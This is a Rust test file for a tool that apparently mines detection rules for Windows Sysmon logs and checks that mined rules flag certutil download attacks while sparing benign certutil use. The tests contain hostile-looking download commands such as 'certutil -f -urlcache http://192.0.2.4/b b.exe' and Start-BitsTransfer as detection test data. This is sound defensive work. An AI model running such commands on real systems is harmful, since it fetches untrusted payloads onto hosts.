use evidence::Format;
use evidence::indicators::IocType;
use pack::Verdict;
use pack::baseline::{Excerpt, rewrite};
use suite::request::{Example, FailureExample, Fault, Goal, Rejected};
use suite::{Artifacts, Request};

use crate::{SKILL, rule, run, skill, verdict};

const CERTUTIL: &str = r"C:\Windows\System32\certutil.exe";

/// A case with one Sysmon process, in which `rare` are the rare words.
fn case(id: &str, verdict: Verdict, command: &str, rare: &[&str]) -> Example {
    let fields = [
        ("Channel", "Microsoft-Windows-Sysmon/Operational"),
        ("EventID", "1"),
        ("User", r"CORP\mallory"),
        ("Image", CERTUTIL),
        ("CommandLine", command),
    ];
    let excerpt = Excerpt {
        format: Format::Evtx,
        count: 1,
        spread: 3,
        fields: fields
            .map(|(name, value)| (name.to_owned(), value.to_owned()))
            .into(),
        missed: Vec::from_iter(
            command
                .contains("<url>")
                .then(|| ("CommandLine".to_owned(), IocType::Url)),
        ),
        rare: rare.iter().map(|word| ((*word).to_owned(), 2)).collect(),
        marks: Vec::new(),
    };
    let techniques = Vec::from_iter((verdict == Verdict::Malice).then(|| "T1105".to_owned()));
    Example {
        case: id.to_owned(),
        key: pack::selector::ShownKey {
            verdict: Some(verdict),
            techniques,
        }
        .fields(),
        evidence: vec![excerpt.to_string()],
        ..Example::default()
    }
}

fn failing(mut example: Example, kinds: &[&str]) -> FailureExample {
    let fault = |kind: &&str| Fault {
        kind: (*kind).to_owned(),
        subject: (*kind == "missed_technique").then(|| "T1105".to_owned()),
    };
    example.faults = kinds.iter().map(fault).collect();
    FailureExample {
        kind: kinds[0].to_owned(),
        example,
        ..FailureExample::default()
    }
}

fn request() -> Request {
    let download = |id| {
        let example = case(
            id,
            Verdict::Malice,
            "certutil -urlcache <url> mallory-notes 10.9.8.7",
            &["certutil", "urlcache", "mallory"],
        );
        failing(
            example,
            &["wrong_verdict", "missed_technique", "missed_ioc"],
        )
    };
    Request {
        artifact: SKILL.to_owned(),
        content: skill(&[]),
        failures: vec![download("case-a"), download("case-b")],
        passing: vec![case(
            "case-c",
            Verdict::NonMalice,
            "certutil -hashfile setup.exe",
            &["certutil", "hashfile"],
        )],
        max_changed_lines: 40,
        max_bytes: 4000,
        ..Request::default()
    }
}

/// Every edit that the miner offers when each in turn is rejected.
fn edits(mut request: Request) -> Vec<String> {
    let mut edits = Vec::new();
    while let Some(text) = rewrite(&request) {
        assert!(
            !edits.contains(&text),
            "it repeats a rejected edit:\n{text}"
        );
        let before = Artifacts::default().with_text(SKILL, &request.content);
        request.rejected.push(Rejected {
            diff: before.diff(&before.with_text(SKILL, &text)),
            ..Rejected::default()
        });
        edits.push(text);
    }
    edits
}

#[test]
fn a_mined_rule_catches_a_new_attack_and_spares_its_twin() {
    let mined = rewrite(&request()).unwrap();
    assert!(
        mined.ends_with("```\n\n## Afterwards\n\nReport.\n"),
        "{mined}"
    );
    let attack = run(
        &mined,
        &[(CERTUTIL, "certutil -f -urlcache http://192.0.2.4/b b.exe")],
    );
    assert_eq!(verdict(&attack), "MALICE", "{mined}");
    assert!(
        attack.report.contains("T1105") && attack.report.contains("`http://192.0.2.4/b`"),
        "{}",
        attack.report
    );
    assert_eq!(
        verdict(&run(&mined, &[(CERTUTIL, "certutil -hashfile other.exe")])),
        "INCONCLUSIVE"
    );
}

#[test]
fn no_edit_is_repeated_or_holds_a_user_an_address_or_a_mask() {
    let edits = edits(request());
    assert!(edits.len() > 1);
    for (edit, particular) in edits
        .iter()
        .flat_map(|edit| ["mallory", "10.9.8.7", "<url>", "case-a"].map(|word| (edit, word)))
    {
        assert!(!edit.contains(particular), "{edit}");
    }
}

#[test]
fn it_declines_when_a_rule_would_pass_a_cap() {
    assert_eq!(
        rewrite(&Request {
            max_changed_lines: 5,
            ..request()
        }),
        None
    );
    assert_eq!(
        rewrite(&Request {
            max_bytes: skill(&[]).len() + 20,
            ..request()
        }),
        None
    );
    assert_eq!(rewrite(&Request::default()), None);
}

#[test]
fn a_common_word_in_two_cases_is_taken_for_chance() {
    let mut request = request();
    for failure in &mut request.failures {
        failure.example.evidence = case("", Verdict::Malice, "certutil budget", &[]).evidence;
    }
    assert_eq!(rewrite(&request), None);
}

#[test]
fn a_false_accusation_gets_an_exclusion_that_keeps_the_true_ones() {
    let Request {
        mut failures,
        mut passing,
        ..
    } = request();
    let accused = failing(passing.remove(0), &["false_accusation"]);
    let content = skill(&[&rule("Any certutil", "certutil.exe", "")]);
    let mined = rewrite(&Request {
        content,
        failures: vec![accused],
        passing: vec![failures.remove(0).example],
        ..request()
    })
    .unwrap();
    assert_eq!(
        verdict(&run(&mined, &[(CERTUTIL, "certutil -hashfile a.exe")])),
        "INCONCLUSIVE",
        "{mined}"
    );
    assert_eq!(
        verdict(&run(&mined, &[(CERTUTIL, "certutil -urlcache a")])),
        "MALICE"
    );
}

#[test]
fn shortening_removes_a_rule_only_if_another_does_its_work() {
    let [broad, narrow, unseen] = [
        rule("Broad", ".exe", ""),
        rule("Narrow", "certutil.exe", "tags: [attack.t1105]"),
        rule("Unseen", "x.scr", ""),
    ];
    let shorten = |fences: &[&str]| {
        rewrite(&Request {
            goal: Goal::Shorten,
            content: skill(fences),
            ..request()
        })
    };
    assert_eq!(
        shorten(&[&broad, &narrow, &unseen]),
        Some(skill(&[&narrow, &unseen]))
    );
    assert_eq!(shorten(&[&narrow, &unseen]), None);
}

#[test]
fn a_description_is_widened_until_the_skill_loads() {
    let content = skill(&[]).replace(
        "Reads Windows event logs.",
        ">\n  Reads packet\n  captures.",
    );
    let edits = edits(Request {
        content,
        section: "description".to_owned(),
        ..request()
    });
    assert_eq!(edits.len(), 1);
    assert_eq!(run(&edits[0], &[("a.exe", "")]).skills_loaded, ["windows"]);
}

#[test]
fn a_word_of_innocent_cases_or_a_documents_name_makes_no_rule() {
    for (verdict, command, word) in [
        (Verdict::NonMalice, "certutil bookmark", "bookmark"),
        (Verdict::Malice, "certutil kelp.pdf", "kelp"),
    ] {
        let failure = |id| {
            failing(
                case(id, verdict, command, &[word]),
                &["wrong_verdict", "missed_technique"],
            )
        };
        let request = Request {
            failures: ["a", "b", "c"].map(failure).into(),
            ..request()
        };
        assert!(
            edits(request).iter().all(|edit| !edit.contains(word)),
            "{command}"
        );
    }
}

#[test]
fn in_an_incident_of_many_steps_only_a_mark_makes_a_rule() {
    let mut request = request();
    for failure in &mut request.failures {
        failure.example.key["techniques"] = serde_json::json!(["T1135", "T1105", "T1490"]);
    }
    assert_eq!(rewrite(&request), None);
    let plain = request.failures[0].example.evidence[0].clone();
    for (innocent, expected) in [(0, "MALICE"), (9, "INCONCLUSIVE")] {
        let mark = format!(
            "# mark of T1105, in 5 train case(s) with it and {innocent} innocent: CommandLine=-urlcache"
        );
        request.failures[0].example.evidence[0] =
            plain.replace("\nChannel", &format!("\n{mark}\nChannel"));
        let trace = run(
            &rewrite(&request).unwrap(),
            &[(CERTUTIL, "certutil -urlcache a")],
        );
        assert_eq!(verdict(&trace), expected);
        assert!(trace.report.contains("T1105") && !trace.report.contains("T1135"));
    }
}

fn request_of(command: &str, rare: &[&str]) -> Request {
    let attack = |id| {
        failing(
            case(id, Verdict::Malice, command, rare),
            &["wrong_verdict", "missed_technique"],
        )
    };
    Request {
        failures: vec![attack("case-a"), attack("case-b")],
        ..request()
    }
}

#[test]
fn what_runs_beside_any_work_makes_no_rule() {
    for word in ["get-service", "msedge.exe", "tool_upx_v0.2.exe"] {
        let rare = Vec::from_iter(word.split(['-', '.', '_']));
        for edit in edits(request_of(word, &rare)) {
            assert!(!edit.contains(word), "{edit}");
        }
    }
}

#[test]
fn a_cmdlet_is_looked_for_in_every_log_of_commands() {
    let mined = rewrite(&request_of("Start-BitsTransfer", &["bitstransfer"])).unwrap();
    for field in ["CommandLine", "ScriptBlockText", "Payload", "Data"] {
        assert!(
            mined.contains(&format!("{field}|contains: 'start-bitstransfer'")),
            "{mined}"
        );
    }
}
